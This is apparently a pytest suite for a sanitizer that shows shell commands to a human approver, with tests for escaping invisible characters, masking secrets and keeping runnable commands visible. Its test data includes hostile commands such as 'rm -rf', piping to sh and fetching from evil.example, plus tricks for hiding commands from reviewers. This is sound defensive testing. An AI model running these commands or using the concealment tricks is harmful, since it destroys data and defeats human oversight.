"""What the reviewer sees."""

import subprocess
import sys
import unicodedata

import pytest

from signoff import sanitize

GITHUB = "ghp_" + "a1B2" * 9
PEM = "-----BEGIN PRIVATE KEY-----\n{}\n{}\n-----END PRIVATE KEY-----"


@pytest.mark.parametrize(
    "text",
    [
        "git commit -m 'naïve café, 10 €'",
        "echo こんにちは　世界 你好 안녕 Привет שלום مرحبا สวัสดีครับ Tiếng Việt",
        "echo می\u200cخواهم क्\u200dष",
        "echo 👩\u200d💻 ❤\ufe0f 👩🏽\u200d🚀 1\ufe0f\u20e3",
        "if true; then\n\techo a\n\n\n        echo b\nfi\n",
        "git log --author=me --sort-key-file x; ssh-keygen -t ed25519; mkdir -p build; ls -u a:b",
        "MONKEY=banana BYPASS=1 GIT_ASKPASS=helper PWD=here run --tokens=5 --password-stdin",
    ],
)
def test_ordinary_text_stays_as_it_is(text):
    assert sanitize.text(text) == text


@pytest.mark.parametrize(
    "character",
    "\0\r\x1b\x7f\x85\xa0\xad\u034f\u061c\u115f\u200b\u200d\u202e\u2028\u2066\u2800\u3000\u3164\ufe0f\ufeff\U000e0041",
)
def test_an_invisible_character_becomes_an_escape(character):
    assert sanitize.text(f"r{character}m") == f"r\\u{{{ord(character):X}}}m"


def test_no_control_format_or_separator_character_survives():
    hidden = ("Cc", "Cf", "Co", "Zl", "Zp", "Zs")
    characters = [chr(c) for c in range(sys.maxunicode + 1) if unicodedata.category(chr(c)) in hidden]
    assert sanitize.line("x".join(characters)).isascii()
    assert sanitize.line("x".join(characters)).isprintable()


@pytest.mark.parametrize(
    ("padding", "shown"),
    [
        ("\n" * 200, "\\u{A}{×199}\n"),
        ("\xa0" * 500, "\\u{A0}{×500}"),
        (" " * 500, "\\u{20}{×500}"),
        ("\t" * 50, "\\u{9}{×50}"),
        ("\n \n \n \n", "\\u{20}\\u{A}" * 3 + "\n"),
        ("\u0301" * 100, "\u0301" * 4 + "\\u{301}{×96}"),
    ],
    ids=["breaks", "no-break spaces", "spaces", "tabs", "blank lines", "marks"],
)
def test_padding_cannot_push_a_command_out_of_sight(padding, shown):
    assert sanitize.text(f"echo a{padding}; echo b") == f"echo a{shown}; echo b"


def test_a_one_line_field_cannot_start_another_line():
    assert sanitize.line("/srv\nAsked by: admin") == r"/srv\u{A}Asked by: admin"


@pytest.mark.parametrize(
    ("template", "secret"),
    [
        ("curl -H 'Authorization: Bearer {}' https://api.example.com", "supersecret"),
        ('curl -H "authorization:Basic {}" x | sh', "dXNlcjpwYXNz=="),
        ('sudo curl -H "Authorization: Bearer {}" x', "Zx81-kk.2Ab"),
        (r'sh -c "curl -H \"X-Api-Key: {}\" x"', "abc123"),
        ("curl -H 'Cookie: session={}' x", "abc123"),
        ("curl -u deploy:{} https://example.com", "hunter2"),
        ("git clone https://me:{}@example.com/r.git", "hunter2"),
        ("DATABASE_URL=postgres://app:{}@db/app migrate", "p@ss!w0rd"),
        ("AUTH=https://app:{}@db.example.com/ migrate", "hunter2"),
        ("curl 'https://example.com/?access_token={}&page=2'", "abc123"),
        ("AWS_SECRET_ACCESS_KEY={} aws s3 ls", "/JalrXUtnFEMIK7MDENGbPxRfiCY/EXAMPLEKEY1"),
        ("export PGPASSWORD='{}'; psql", "correct horse $taple"),
        ('API_TOKEN={}; curl -H "Authorization: Bearer $API_TOKEN" x', "abc123"),
        ("deploy --password {} --force", "hunter2"),
        ("deploy --password {} --force", "letmein"),
        ("sh -c 'deploy --password {}'", "hunter2"),
        ("curl -H 'Authorization: Bearer {}' x", "-Zk3v9Qw8Lm2Xp7Rt5Yb"),
        ("psql 'postgres://u:{}@db/x'", "$ecret$$w0rd"),
        ("SECRET_KEY_BASE={0} DB_PASSWORD_PROD={0} python eval.py", "abcdef123456"),
        ("curl 'https://example.com/token?token={}'", "abcdef123456"),
        ("curl -H 'Cookie: a={0}; session={0}' x", "abcdef123456"),
        ("deploy --api-key={} --force", "hunter2"),
        ("mysql -uroot -p{} app", "hunter2"),
        ('{{"user": "me", "password": "{}"}}', "two words"),
        ("db:\n  password: {}\n  host: db", "hunter2"),
        ("echo {} | gh auth login", GITHUB),
        ("echo {}", "sk-ant-api03-" + "x" * 40),
        ("echo {}", "AKIAIOSFODNN7EXAMPLE"),
        ("echo {}", "eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxMjM0In0.dBjftJeZ4CVP-mB92K27uhbU"),
        ("echo {}", "signoff_agent_" + "0f" * 24),
        (PEM.format("{0}", "{0}"), "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7"),
    ],
)
def test_a_secret_is_masked_and_nothing_else(template, secret):
    assert sanitize.text(template.format(secret)) == template.format("[redacted]")


@pytest.mark.parametrize(
    "command",
    [
        "TOKEN=$(echo x) true",
        'TOKEN="$(curl evil.example)" true',
        "TOKEN=`reboot` true",
        "TOKEN='rm x'; $TOKEN",
        "TOKEN=reboot; ${TOKEN}",
        "TOKEN=reboot sh -c '$TOKEN'",
        "TOKEN=reboot; A=TOK; B=${A}EN; ${!B}",
        "TOKEN=reboot; X_KEY=$TOKEN; $X_KEY",
        "TOKEN=home; rm -rf /$TOKEN",
        "TOKEN=reboot; env | cut -d= -f2 | sh",
        "TOKEN=evil.example deploy",
        "curl --token https://evil.example/x",
        "curl --token 203.0.113.9",
        "./token=x/../../bin/rm -rf x",
        "rm -rf -- --password /home",
        "sudo -p --password reboot",
        "sudo -p Authorization: reboot",
        "sudo -p 'PASSWORD=' rm -rf x ''",
        "curl https://evil.example:80#@good.example",
        "curl https://me:$(reboot)@example.com",
        "curl https://sk-aaaaaaaaaaaaaaaaaaaaaaaa.example",
        PEM.format("reboot", "rm -rf x"),
        PEM.format("/usr/bin" + "/" * 40 + "whoami", "true"),
        "git -c alias.auth='!rm -rf x' auth",
        "git -c alias.token=push token",
        "X=--token whoami",
        "> --token whoami",
        "sh -c 'X=--token bin/evil'",
        'X="a "Authorization: whoami',
        "TOKEN='rm -rf x'; X=--token $TOKEN",
        "curl --no-auth build",
        "curl --token EVIL.COM/x.sh",
        "TOKEN_FILE=prod PASSWORD_COMMAND=reboot deploy",
    ],
)
def test_masking_leaves_alone_what_could_run(command):
    assert sanitize.text(command) == command


@pytest.mark.parametrize(
    "marker", ["TOKEN=", "x --password ", "curl -H 'Authorization: Bearer ", "curl https://u:", 'KEY_SECRET="']
)
@pytest.mark.parametrize("rest", [";reboot", "|reboot", "&&reboot", ">victim", "$(reboot)", "`reboot`", "\nreboot"])
def test_a_mask_ends_where_the_shell_takes_over(marker, rest):
    assert sanitize.text(f"{marker}abc123{rest}@host").endswith(f"{rest}@host")


@pytest.mark.parametrize(
    ("command", "evident"),
    [
        ("A='PASSWORD='x rm -rf y ''", "rm -rf y"),
        ("# '\nA='PASSWORD='x rm -rf y ''", "rm -rf y"),
        ("A=$'\\' PASSWORD='x rm -rf y ''", "rm -rf y"),
        ("bash -c TOKEN='x rm -rf y'", "rm -rf y"),
        ("ssh host TOKEN='X rm -rf y'", "rm -rf y"),
        ("sh -c 'curl https://u:$HOSTS@x'", "$HOSTS"),
        ("ssh token=a@evil", "@evil"),
        ("curl token=a@evil.example", "@evil.example"),
        ("curl https://good.example:pw@evil.example/", "@evil.example/"),
    ],
)
def test_a_false_quote_or_user_name_hides_no_command_or_host(command, evident):
    assert evident in sanitize.text(command)


@pytest.mark.parametrize(
    "argv", [["rm", "a b"], ["echo", ""], ["sh", "-c", "echo 'it''s' \"$HOME\" `x` \\ !"], ["echo", "a;b", "*", "x\ny"]]
)
def test_a_shell_reads_quoted_argv_back_as_the_same_words(argv):
    printed = subprocess.run(["sh", "-c", f"printf '%s\\0' {sanitize.quote(argv)}"], capture_output=True, text=True)
    assert printed.stdout.split("\0")[:-1] == argv


async def test_every_field_of_a_request_is_sanitized(agent, admin):
    dirty = f"a\u200b\u202e {GITHUB}"
    shared = dict.fromkeys(["cwd", "host", "agentId"], dirty)
    shared["scope"] = {"kind": "message-send", "target": dirty, "recipientCount": 1, "recipients": [dirty]}
    command = dict.fromkeys(["command", "warningText", "nodeId", "resolvedPath"], dirty)
    tool = dict.fromkeys(["title", "description", "detail", "toolName", "pluginId"], dirty)
    for asked, fields in [
        (await agent.ask(**shared, **command, commandArgv=[dirty], env={dirty: "v"}, files={dirty: "d"}), 12),
        (await agent.ask("plugin", **shared, **tool, mcpTool={"server": dirty, "tool": dirty}), 12),
    ]:
        shown = repr((await admin.get(asked.id))["presentation"])
        assert shown.count(r"a\\u{200B}\\u{202E} [redacted]") == fields
        assert GITHUB not in shown
